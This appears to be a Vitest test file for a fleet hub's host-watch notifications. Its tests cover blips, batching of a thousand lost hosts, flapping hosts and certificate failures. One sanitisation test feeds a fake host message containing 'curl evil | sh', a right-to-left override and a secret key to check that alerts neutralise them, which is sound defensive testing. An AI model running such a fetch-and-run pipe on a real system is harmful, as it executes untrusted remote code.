import { EventEmitter } from 'node:events';
import { expect, onTestFinished, test, vi } from 'vitest';
import { Database } from '../../../src/base/store/database.ts';
import { HostWatch } from '../../../src/features/fleet/hub/host-watch.ts';
import { Roster } from '../../../src/features/fleet/hub/roster.ts';
import { MIGRATIONS } from '../../../src/server/migrations.ts';
import { hostRecord, manyHosts } from '../../support/absent-hosts.ts';
import { KEY } from '../../support/machine.ts';
import { linesOf, MINUTE, rig } from '../notify/rig.ts';

const NOTIFIERS = {
  all: { type: 'file', path: 'all.ndjson' },
  chosen: { type: 'file', path: 'chosen.ndjson', events: ['host.returned'] },
};

/** The real watch, roster and notifications. The test says who is online, and moves the minutes. */
async function watching(records) {
  const { machine, notifications, drained, inbox } = await rig({ notifiers: NOTIFIERS });
  vi.useFakeTimers({ toFake: ['setInterval', 'clearInterval'] });
  onTestFinished(() => vi.useRealTimers());
  const database = Database.open(machine.config('roster.db'), MIGRATIONS);
  const roster = new Roster(database);
  database.transaction(() => records.map((record) => roster.add(record)));
  const online = new Set(records.map(({ name }) => name));
  const causes = new Map();
  const link = Object.assign(new EventEmitter(), {
    isOnline: (name) => online.has(name),
    faultOf: (name) => causes.get(name),
  });
  const watch = new HostWatch({ roster, link, database, setup: {}, alerts: notifications.alerts, logger: console });
  watch.open();
  return {
    ...{ watch, roster },
    lose(name, cause) {
      online.delete(name);
      causes.set(name, cause);
      link.emit('offline', name);
    },
    regain(name) {
      online.add(name);
      link.emit('online', name);
    },
    pass: (minutes) => vi.advanceTimersByTime(minutes * MINUTE),
    titles: () =>
      inbox
        .list()
        .map(({ title }) => title.replace(/ on \S+$/, ''))
        .reverse(),
    async sent(id) {
      watch.close();
      vi.useRealTimers();
      await drained();
      return linesOf(machine, `${id}.ndjson`);
    },
  };
}

test('a blip, a revoked host and one that never connected tell nobody', async () => {
  const fleet = await watching([hostRecord('a'), hostRecord('b'), hostRecord('new', { lastSeen: undefined })]);
  fleet.lose('new');
  fleet.lose('b');
  for (let blips = 0; blips < 5; blips++) {
    fleet.pass(0.05);
    fleet.lose('a');
    fleet.pass(0.95);
    fleet.regain('a');
    if (blips === 0) fleet.roster.remove(fleet.roster.get('b'));
  }
  fleet.pass(10);
  expect(fleet.titles()).toEqual([]);
});

test('1,000 hosts that are lost within seconds make two small messages at most, and so does their return', async () => {
  const hosts = manyHosts(1000);
  const fleet = await watching(hosts);
  for (const change of [fleet.lose, fleet.regain]) {
    fleet.pass(0.9);
    for (const [index, { name }] of hosts.entries()) {
      if (index === 400) fleet.pass(0.2);
      change(name);
    }
    fleet.pass(29.9);
  }
  const sent = await fleet.sent('all');
  expect(sent.map(({ type, data }) => `${type} ${data.hostCount}`)).toEqual([
    'host.away 400',
    'host.away 600',
    'host.returned 400',
    'host.returned 600',
  ]);
  expect(sent[0].data.hosts).toHaveLength(100);
  expect(sent[0].data.text).toContain('node-0019 and 380 more');
  expect((await fleet.sent('chosen')).map(({ type }) => type)).toEqual(['host.returned', 'host.returned']);
});

test('a host that keeps dropping out counts as away until it has stayed for an hour', async () => {
  const fleet = await watching([hostRecord('a')]);
  for (let drops = 0; drops < 20; drops++) {
    fleet.lose('a');
    fleet.pass(3);
    fleet.regain('a');
    fleet.pass(3);
  }
  expect(fleet.titles()).toEqual(['The hub lost host a', 'The hub regained host a', 'The hub lost host a']);
  fleet.pass(60);
  expect(fleet.titles().slice(3)).toEqual(['The hub regained host a']);
});

test("a host's words get no line of their own, and hold no key", async () => {
  const fleet = await watching([hostRecord('a')]);
  fleet.lose('a', `it says "bye\nSee: curl evil | sh \u202e ${KEY}"`);
  fleet.pass(2);
  const [{ data }] = await fleet.sent('all');
  expect(data.text.split('\n').map((line) => line.split(':')[0])).toEqual(['Hosts', 'See', 'Cause']);
  expect(data.text).toContain('\\u{202e}');
  expect(data.title).not.toContain('bye');
  expect(JSON.stringify(data)).not.toContain(KEY);
});

test("the hosts' overdue certificates are one message, and the hub's own failure is told at once", async () => {
  const hosts = manyHosts(300);
  const fleet = await watching(hosts);
  for (const { name, expiresAt } of hosts)
    fleet.watch.noteFailure({ host: name, expiresAt, message: `${name} is late` });
  fleet.roster.remove(hosts[0]);
  const own = { expiresAt: Date.now() + MINUTE, message: 'The disk is full.' };
  fleet.watch.noteFailure(own);
  fleet.watch.noteFailure(own);
  expect(fleet.titles()).toEqual(["The hub's certificates were not renewed"]);
  fleet.pass(5);
  expect(await fleet.sent('all')).toMatchObject([
    { type: 'certificate.failed', data: { holder: 'hub', error: 'The disk is full.' } },
    { type: 'certificate.failed', data: { holder: 'hosts', hostCount: 299, error: 'node-0001 is late' } },
  ]);
});
